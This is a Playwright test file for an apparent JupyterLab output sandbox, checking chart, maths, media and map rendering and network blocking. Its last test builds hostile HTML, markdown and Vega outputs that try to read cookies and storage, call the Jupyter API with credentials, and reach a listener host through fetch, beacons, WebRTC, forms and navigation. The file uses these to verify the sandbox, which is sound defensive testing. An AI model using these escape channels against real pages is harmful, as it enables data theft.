import type { Locator } from '@playwright/test';
import { expect, test } from '../support/fixtures';
import { insideFrame } from '../support/lab';

const SET_UP = `
import os, pandas as pd
from IPython.display import *
out = os.environ["EXEC_OUTPUT_DIR"]
df = pd.DataFrame({"town": ["Lyon", "Metz"], "n": [3, 5]})`;

async function width(locator: Locator): Promise<number> {
  return (await locator.boundingBox())?.width ?? NaN;
}

test('charts are drawn without a network, resize, open from their files, and are exported', async ({
  agent,
  lab,
  page,
  server
}) => {
  const session = await agent.createSession('charts');
  await lab.open(session.session_id);
  const draw = async (name: string, code: string) => {
    expect((await agent.run(session, `${SET_UP}\n${code}`, name)).error).toBeNull();
    return insideFrame(lab.cell(name));
  };

  const altair = await draw(
    'Altair',
    `import altair as alt
chart = alt.Chart(df, title="Altair towns").mark_bar().encode(x="town", y="n")
chart.save(out + "/altair.html"); chart.save(out + "/altair.json"); chart`
  );
  await expect(altair.locator('svg.marks')).toBeVisible();
  const bokeh = await draw(
    'Bokeh',
    `from bokeh.io import output_notebook, save, show
from bokeh.plotting import figure
output_notebook()
plot = figure(width=800, height=200); plot.scatter([1, 2], [3, 5]); show(plot)
save(plot, out + "/bokeh.html", resources="cdn", title="Bokeh");`
  );
  await expect(bokeh.locator('.bk-Figure canvas').first()).toBeVisible();
  await expect(lab.cell('Bokeh').locator('iframe')).toHaveCount(1);
  await expect(lab.cell('Bokeh')).not.toContainText('BokehJS');
  const plotly = await draw(
    'Plotly',
    `import plotly.graph_objects as go
bars = go.Figure(go.Bar(x=df.town, y=df.n), {"height": 250})
bars.write_html(out + "/plotly.html", include_plotlyjs="cdn"); bars.write_json(out + "/plotly.json"); bars`
  );
  await expect(plotly.locator('.xtick')).toHaveText(['Lyon', 'Metz']);

  // The Summary card takes a third of the view.
  const charts = {
    Plotly: plotly.locator('.main-svg').first(),
    Bokeh: bokeh.locator('.bk-Figure'),
    Altair: altair.locator('svg.marks')
  };
  expect(await width(charts.Plotly)).toBeGreaterThan(800);
  await agent.run(session, 'open(os.environ["EXEC_SESSION_SUMMARY"], "w").write("$y=x^2$ for $5")');
  const card = lab.view.getByRole('group', { name: 'Summary' });
  await expect(card.locator('.katex annotation')).toHaveText('y=x^2');
  await expect(card).toContainText('for $5');
  await lab.scrollTimelineUp();
  for (const [name, chart] of Object.entries(charts)) {
    const frame = lab.cell(name).locator('iframe');
    await frame.scrollIntoViewIfNeeded();
    await expect.poll(async () => (await width(frame)) - (await width(chart))).toBeGreaterThan(0);
    expect(await width(chart)).toBeGreaterThan(400);
  }
  await expect(lab.view.getByText('was kept from reaching')).toHaveCount(0);

  const drawnParts = {
    'altair.html': 'svg.marks',
    'altair.json': 'svg.marks',
    'bokeh.html': '.bk-Figure canvas',
    'plotly.html': '.bars .point',
    'plotly.json': '.bars .point'
  };
  for (const [name, part] of Object.entries(drawnParts)) {
    await lab.sidebar.getByRole('button', { name: `Open ${name}` }).click();
    await expect(page.getByRole('tab', { name, selected: true })).toBeVisible();
    await expect(insideFrame(lab.mainWidget).locator(part).first()).toBeVisible();
  }
  await lab.sidebar.getByRole('button', { name: 'Open altair.html' }).click();
  await expect(page.getByRole('tab', { name: 'altair.html', selected: true })).toBeVisible();
  await lab.clickToolbarButton('Open to print');
  await expect(lab.dialog).toContainText('Scripts draw this page');

  await agent.run(session, 'print("line\\n" * 200_000)');
  await page
    .mainFrame()
    .goto(`${server.url}/exec-agent/v1/sessions/${session.session_id}/notebook?format=html`);
  const exported = page.locator('body');
  await expect(exported.locator('img[src^="data:image/svg"]').first()).not.toHaveJSProperty(
    'naturalWidth',
    0
  );
  await expect(exported).toContainText(/Bokeh chart.*Plotly chart/s);
  await expect(exported).not.toContainText(/application\/|function ?\(/);
  await expect(exported.locator('math msup')).toHaveText('x2');
  expect((await exported.boundingBox())?.height).toBeLessThan(5000);
});

test('styles, maths, sounds and animations show, and a map once its host is allowed', async ({
  agent,
  lab,
  listener
}) => {
  const session = await agent.createSession('media');
  await lab.open(session.session_id);
  const draw = async (name: string, code: string) => {
    expect((await agent.run(session, `${SET_UP}\n${code}`, name)).error).toBeNull();
    return insideFrame(lab.cell(name));
  };

  const styler = await draw('Styler', 'df.style.highlight_max("n", color="rgb(255, 200, 0)")');
  await expect(styler.getByRole('cell', { name: '5' })).toHaveCSS(
    'background-color',
    'rgb(255, 200, 0)'
  );
  await expect(lab.cell('Styler').locator('iframe')).not.toHaveCSS('height', '400px');

  await draw(
    'Maths',
    String.raw`display(Math(r"\frac{1}{2}"), Markdown("**So** $a_1 * b_2 * c$"))`
  );
  await expect(lab.cell('Maths').locator('.katex annotation')).toHaveText([
    /\\frac\{1\}\{2\}/,
    'a_1 * b_2 * c'
  ]);

  const sound = await draw('Sound', 'Audio([0, 1] * 4000, rate=8000)');
  await expect(sound.locator('audio')).toHaveJSProperty('duration', 1);
  await lab
    .cell('Sound')
    .getByRole('button', { name: /^Open .*wav/ })
    .click();
  await expect(lab.mainWidget.locator('audio')).toHaveJSProperty('duration', 1);
  await lab.openView('media');

  const animation = await draw(
    'Animation',
    `import matplotlib.pyplot as plt
from matplotlib.animation import FuncAnimation
figure = plt.figure(figsize=(1, 1), dpi=50); plt.close()
HTML(FuncAnimation(figure, lambda n: figure.suptitle(n), 2).to_jshtml())`
  );
  const picture = animation.locator('img');
  await expect(picture).toHaveJSProperty('naturalWidth', 50);
  const first = (await picture.getAttribute('src')) ?? '';
  await animation.getByTitle('Next frame').click();
  await expect(picture).not.toHaveAttribute('src', first);
  await expect(lab.view.getByText('was kept from reaching')).toHaveCount(0);

  const map = await draw(
    'Map',
    `import folium
town = folium.Map([45.76, 4.84], tiles="${listener.url}/{z}/{x}/{y}.png", attr="Test")
town.default_js = [("leaflet", "${listener.url}/leaflet.js")]
town.default_css = [("style", "${listener.url}/leaflet.css")]
folium.CircleMarker([45.76, 4.84]).add_to(town); town`
  );
  await expect(lab.cell('Map')).toContainText(`was kept from reaching ${listener.url}`);
  expect(listener.contactCount).toBe(0);
  await lab.cell('Map').getByRole('button', { name: 'Allow for this output' }).click();
  await expect(map.locator('path.leaflet-interactive')).toBeVisible();
  await expect.poll(() => listener.requests.join()).toMatch(/\d+\/\d+\.png/);

  // Frames that have long been out of sight are unloaded, and come back.
  await draw(
    'Many',
    'for n in range(14): display(HTML(f"<style>p {{ height: 390px }}</style><p>{n}</p>"))'
  );
  await expect(lab.cell('Many').locator('.jp-ExecAgent-frame')).toHaveCount(14);
  await lab.scrollTimelineUp();
  for (let n = 0; n < 14; n++) {
    const output = lab.cell('Many').locator('.jp-ExecAgent-frame').nth(n);
    await output.scrollIntoViewIfNeeded();
    await expect(insideFrame(output).locator('p')).toHaveText(String(n));
  }
  await expect(lab.cell('Styler').locator('iframe')).toHaveAttribute('src', 'about:blank');
  await lab.cell('Styler').locator('iframe').scrollIntoViewIfNeeded();
  await expect(styler.getByRole('cell', { name: 'Metz' })).toBeVisible();
});

test('no output reaches Jupyter or another host', async ({
  agent,
  lab,
  listener,
  page,
  server
}) => {
  const script = `
    const attempts = {
      page: () => top.document.title,
      cookie: () => document.cookie,
      storage: () => localStorage.length,
      api: () => fetch('${server.url}/api/contents/leak', { mode: 'no-cors', credentials: 'include' }),
      fetch: () => fetch('${listener.url}/fetch', { mode: 'no-cors' }),
      image: () => Object.assign(new Image(), { src: '${listener.url}/image' }).decode(),
      module: () => import('${listener.url}/module.js'),
      call: () => {
        const peer = new RTCPeerConnection({ iceServers: [{ urls: '${listener.stunUrl}' }] });
        peer.createDataChannel('');
        return peer.setLocalDescription();
      },
      popup: () => open('${listener.url}/popup').closed,
      top: () => (top.location = '${listener.url}/top'),
      parent: () => (parent.location = '${listener.url}/parent')
    };
    navigator.sendBeacon('${listener.url}/beacon');
    try { new WebSocket('${listener.url.replace('http', 'ws')}/socket'); } catch {}
    document.forms[0].submit();
    Promise.allSettled(Object.values(attempts).map(async attempt => attempt())).then(results => {
      document.querySelector('p').textContent = origin + ' ' + results.filter(it => it.reason).length + ' refused';
    });`;
  const markup = `<img src="${listener.url}/img"><img src="${server.url}/api/contents/leak">
    <p style="background: url(${listener.url}/style)"></p>`;
  const html = `${markup}<link rel="preconnect" href="${listener.url}"><iframe src="${listener.url}/frame"></iframe>
    <form action="${listener.url}/form"></form><script>${script}</script>`;
  const markdown = `# Text ![](${listener.url}/markdown) ${markup}\n\n$\\style{cursor:url(${listener.url}/maths),auto}{x}$

\`\`\`mermaid\nflowchart\nA@{ img: "${listener.url}/mermaid" }\n\`\`\``;
  const spec = (url: string) => ({
    $schema: 'https://vega.github.io/schema/vega-lite/v5.json',
    data: { url },
    mark: 'point'
  });
  const vega = 'application/vnd.vegalite.v5+json';
  const outputs = {
    Script: { 'text/html': html },
    Navigation: { 'text/html': `<p>Here</p><script>location = '${listener.url}/away'</script>` },
    Markdown: { 'text/markdown': markdown },
    'Chart of Jupyter': { [vega]: spec(`${server.url}/api/contents/leak`) },
    Chart: { [vega]: spec(`${listener.url}/data.json`) }
  };
  const session = await agent.createSession('hostile');
  await lab.open(session.session_id);
  const show = (name: keyof typeof outputs, more = '') =>
    agent.run(
      session,
      `import json, os\ndata = json.loads(${JSON.stringify(JSON.stringify(outputs[name]))})\ndisplay(data, raw=True)\n${more}`,
      name
    );

  await show('Script');
  await expect(insideFrame(lab.cell('Script')).locator('p')).toHaveText('null 11 refused');
  await show('Navigation');
  await expect
    .poll(() => page.frames().map(frame => frame.url()))
    .toContain('chrome-error://chromewebdata/');
  await show(
    'Markdown',
    `notes = os.environ["EXEC_OUTPUT_DIR"] + "/notes"
open(notes + ".md", "w").write(*data.values())
json.dump({"cells": [{"cell_type": "markdown", "source": [*data.values()]}]}, open(notes + ".ipynb", "w"))`
  );
  await expect(lab.cell('Markdown').locator('.katex')).toBeAttached();
  await show('Chart of Jupyter');
  await expect(lab.cell('Chart of Jupyter')).toContainText('it asked Jupyter for a file');
  await expect(lab.cell('Chart of Jupyter').getByRole('button', { name: 'Allow' })).toHaveCount(0);
  await show('Chart');
  const refusal = `was kept from reaching ${listener.url}.`;
  await expect(lab.cell('Chart')).toContainText(refusal);

  // Lab's own viewers would fetch what these name.
  for (const name of ['notes.md', 'notes.ipynb']) {
    await lab.sidebar.getByRole('button', { name: `Open ${name}` }).click();
    await expect(page.getByRole('tab', { name, selected: true })).toBeVisible();
    await expect(lab.mainWidget.locator('.jp-ExecAgent-viewer .katex')).toBeAttached();
  }
  await lab.chooseFromSessionMenu('hostile', 'Open Recorded Notebook');
  await expect(lab.toolbarButton('Read-only record')).toBeVisible();
  for (const [index, text] of [
    [2, 'was kept from'],
    [6, 'Text'],
    [8, 'it asked Jupyter']
  ] as const) {
    await lab.scrollNotebookTo(index);
    await expect(lab.mainWidget.locator('.jp-OutputArea', { hasText: text }).first()).toBeVisible();
  }

  expect(listener.contactCount).toBe(0);
  // The server logs each request for a missing file, as this one shows.
  await page.evaluate(url => fetch(url), `${server.url}/api/contents/control`);
  await expect.poll(() => server.log).toContain('contents/control');
  expect(server.log).not.toContain('contents/leak');

  await lab.openView('hostile');
  await lab.cell('Chart').getByRole('button', { name: 'Allow for this output' }).click();
  await expect.poll(() => listener.requests).toEqual(['/data.json']);
});
